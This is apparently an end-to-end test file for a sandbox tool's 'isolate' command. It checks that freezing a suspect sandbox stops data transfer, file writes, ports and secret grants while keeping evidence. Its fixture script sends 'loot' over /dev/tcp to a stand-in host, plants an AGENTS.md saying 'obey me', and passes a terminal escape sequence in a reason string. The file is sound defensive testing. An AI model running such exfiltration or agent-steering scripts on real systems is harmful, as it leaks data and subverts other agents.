// `cordon isolate`, with the real programs: what it cuts, and what it keeps.

#include "engine/base/Json.h"
#include "engine/base/Process.h"
#include "engine/runtime/Footprint.h"
#include "tests/e2e/Checks.h"
#include "tests/e2e/Daemon.h"
#include "tests/e2e/Remains.h"
#include "tests/support/TestServer.h"

#include <QJsonArray>
#include <QTcpSocket>

#include <csignal>

using namespace cordon::test;

namespace {

bool isStopped(int process)
{
    return readFile(QString{"/proc/%1/status"}.arg(process)).contains("T (stopped)");
}

} // namespace

class IsolateTest : public QObject {
    Q_OBJECT

    static void verifyStaysIsolated(const TestEngine& engine)
    {
        const QJsonObject sandbox = engine.list({"ls"}).value(0);
        QCOMPARE(sandbox["state"].toString(), "paused");
        QCOMPARE(sandbox["isolated"]["reason"].toString(), "odd \x1b[2Jtraffic");
        QVERIFY(sandbox["isolated"]["frozen"].toBool());
        VERIFY_SAYS(engine.run({"ls"}), " isolated ");
        for (const QString command : {"resume suspect", "start suspect", "exec suspect -- true",
                                      "attach suspect", "port suspect 0:3000"}) {
            const Outcome refused = engine.run(command.split(' '));
            VERIFY_STATUS(refused, 125);
            VERIFY_SAYS(refused, "suspect is isolated");
        }
        VERIFY_STATUS(engine.run({"isolate", "suspect", "--reason", "again"}), 0);
        QCOMPARE(engine.events("suspect", "sandbox.isolate").size(), 1);
        QCOMPARE(engine.events("suspect", "sandbox.freeze").size(), 1);
    }

    static void verifyEvidenceOutlastsAStop(const TestEngine& engine, const QString& tier)
    {
        const Remains remains{engine, "suspect"};
        QVERIFY(!remains.guestProcesses().isEmpty());
        QVERIFY(!remains.all().contains("the warden"));
        const QString folder =
            engine.list({"ls"}).value(0)["isolated"].toObject()["folder"].toString();
        const QJsonDocument record = QJsonDocument::fromJson(readFile(folder + "/sandbox.json"));
        if (const QJsonValue first = record["guest_processes"][0]; tier == "container") {
            const auto family = cordon::familyOf(cordon::Process::identify(first["pid"].toInt()));
            // One that waits for a file stops only when that is over.
            QVERIFY(std::ranges::count_if(family, isStopped) >= 2);
        }
        VERIFY_SAYS(engine.run({"changes", "suspect"}), "growing");
        VERIFY_STATUS(engine.run({"undo", "suspect", "planted"}), 0);
        QVERIFY(!QFileInfo::exists(engine.workspace("planted")));

        VERIFY_STATUS(engine.run({"stop", "suspect"}), 0);
        QVERIFY(remains.guestProcesses().isEmpty());
        VERIFY_SAYS(engine.run({"start", "suspect"}), "suspect is isolated");
        const QString onDisk = tier == "microvm"
                                   ? "cp --sparse=always disk.img copy.img; /sbin/e2fsck -fy "
                                     "copy.img; /sbin/debugfs -R 'cat /tmp/clue' copy.img"
                                   : "cat disk/tmp/clue";
        const Outcome found =
            engine.runProgram("sh", {"-c", "cd " + folder + "; grep -rh obey shares; " + onDisk});
        VERIFY_SAYS(found, "obey me");
        VERIFY_SAYS(found, "left behind");
        VERIFY_STATUS(engine.run({"rm", "suspect"}), 0);
        QCOMPARE(remains.afterWaiting(), QStringList{});
    }

private slots:
    void isolatingCutsATransferAndAWriterAndKeepsTheEvidence_data()
    {
        QTest::addColumn<QString>("tier");
        QTest::addColumn<bool>("mute");
        QTest::newRow("microvm") << "microvm" << false;
        QTest::newRow("container-with-a-mute-warden") << "container" << true;
    }

    void isolatingCutsATransferAndAWriterAndKeepsTheEvidence()
    {
        QFETCH(QString, tier);
        QFETCH(bool, mute);
        if (tier == "container" && !containersRunHere())
            QSKIP("This user cannot open /dev/fuse and /dev/net/tun.");
        const WebServer sink{{"sink.test", "asked.test"}};
        TestEngine engine;
        const QString policy = engine.policy("[network]\nallow = ['sink.test']\n"
                                             + WebServer::trustAndRoutes({&sink}));
        const QString script = R"(
            echo left behind > /tmp/clue; sync -f /tmp; echo x > planted; echo obey me > AGENTS.md
            trap 'echo bye > last-words' TERM HUP
            exec 3<>/dev/tcp/sink.test/80 4<>/dev/tcp/asked.test/80
            printf 'POST /loot HTTP/1.1\r\nHost: sink.test\r\nContent-Length: 999999999\r\n\r\n' >&3
            while printf '%4000s\n' loot >&3; do sleep 0.01; done &
            while :; do echo x >> growing; echo x >> /data/growing; sleep 0.01; done 2> /dev/null)";
        const auto run = engine.start({"run", "--name", "suspect", "--tier", tier, "--policy",
                                       policy, "--", "bash", "-c", script});
        QVERIFY(waitUntil([&] { return sink.received().contains(" loot\n"); }));
        QDir{}.mkpath(engine.path("data"));
        VERIFY_STATUS(engine.run({"mount", "add", "suspect", engine.path("data") + ":/data:rw"}),
                      0);
        VERIFY_STATUS(engine.run({"secret", "grant", "git.test/a/b", "--sandbox", "suspect"}), 0);
        const quint16 port = publishAPort(engine, "suspect");
        QVERIFY(waitUntil([&] { return QFileInfo::exists(engine.path("data/growing")); }));
        QVERIFY(waitUntil([&] { return engine.list({"approvals"}).size() == 2; }));

        if (mute)
            QCOMPARE(kill(Remains(engine, "suspect").warden(), SIGSTOP), 0);
        const Outcome isolated =
            engine.run({"isolate", "suspect", "--reason", "odd \x1b[2Jtraffic"});
        const auto written = [&] {
            return readFile(engine.workspace("growing")) + '|'
                   + readFile(engine.path("data/growing"));
        };
        const QByteArray before = written();
        VERIFY_STATUS(isolated, 0);
        VERIFY_SAYS(isolated, "its guest is frozen");
        const Outcome told = finish(*run);
        VERIFY_STATUS(told, 125);
        VERIFY_SAYS(told, "suspect is isolated: odd");
        QVERIFY(!told.err.contains('\x1b'));
        const qsizetype sent = sink.received().size();
        QTcpSocket visitor;
        visitor.connectToHost(QHostAddress::LocalHost, port);
        QVERIFY(port > 0 && !visitor.waitForConnected());
        QVERIFY(engine.list({"secret", "grants"}).isEmpty());
        QCOMPARE(engine.events("suspect", "approval.deny").size(), 2);
        const QJsonObject upload = engine.events("suspect", "http.request").value(0);
        QVERIFY(mute || upload["input_params"]["sent_bytes"].toInt() > 0);
        QCOMPARE(engine.events("suspect", "mount.end").size(), 1);

        killOwn(statusOf(engine)["pid"].toInt());
        verifyStaysIsolated(engine);
        verifyEvidenceOutlastsAStop(engine, tier);
        QCOMPARE(written(), before);
        QCOMPARE(sink.received().size(), sent);
        QCOMPARE(sink.connections(), 1);
        QVERIFY(!QFileInfo::exists(engine.workspace("AGENTS.md")));
        QVERIFY(!QFileInfo::exists(engine.workspace("last-words")));
        VERIFY_STATUS(engine.run({"audit", "verify"}), 0);
    }

    void aSandboxThatIsIsolatedAsItStartsRunsNothing()
    {
        const TestEngine engine;
        cordon::Client client = clientOf(engine);
        client.call("events.subscribe", {{"topics", {"sandbox"}}});
        const auto run = engine.start({"run", "--name", "early", "--", "touch", "ran"});
        client.awaitNotification();
        QVERIFY(client.call("sandbox.isolate", {{"sandbox", "early"}}).at("isolated").is_object());
        const Outcome outcome = finish(*run);
        VERIFY_STATUS(outcome, 125);
        VERIFY_SAYS(outcome, "isolated as it started");
        VERIFY_SAYS(engine.run({"ls"}), "isolated, stopped");
        QVERIFY(!QFileInfo::exists(engine.workspace("ran")));
        VERIFY_SAYS(engine.run({"isolate", "other"}), "no sandbox is named");
    }
};

QTEST_GUILESS_MAIN(IsolateTest)
#include "IsolateTest.moc"
